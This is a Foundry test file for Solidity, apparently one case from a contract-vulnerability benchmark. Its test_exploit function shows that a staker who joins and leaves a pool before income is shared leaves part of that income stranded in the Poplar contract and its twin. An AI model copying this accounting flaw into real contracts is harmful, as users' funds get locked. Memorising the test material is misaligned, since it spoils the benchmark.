// SPDX-License-Identifier: MIT
pragma solidity ^0.8.20;

import {Poplar} from "../src/Poplar.sol";
import {Yew} from "../src/Yew.sol";
import {Proof} from "./Proof.sol";

abstract contract Case006Proof is Proof {
    Poplar private pool;

    function setUp() public {
        fund();
        pool = Poplar(deploy());
        vm.prank(ALICE);
        pool.join{value: 10 ether}();
    }

    function test_ordinaryUse() public {
        pool.share{value: 5 ether}();
        vm.prank(ALICE);
        pool.leave();
        require(ALICE.balance == 105 ether, "the only staker did not get all the income");
    }

    function test_exploit() public {
        vm.prank(MALLORY);
        pool.join{value: 90 ether}();
        vm.prank(MALLORY);
        pool.leave();
        pool.share{value: 5 ether}();
        vm.prank(ALICE);
        pool.leave();
        require(address(pool).balance == 4.5 ether, "no income was stranded");
    }
}

contract Case006 is Case006Proof {
    function deploy() internal override returns (address) {
        return address(new Poplar());
    }
}

contract Case006Twin is Case006Proof {
    function deploy() internal override returns (address) {
        return address(new Yew());
    }
}
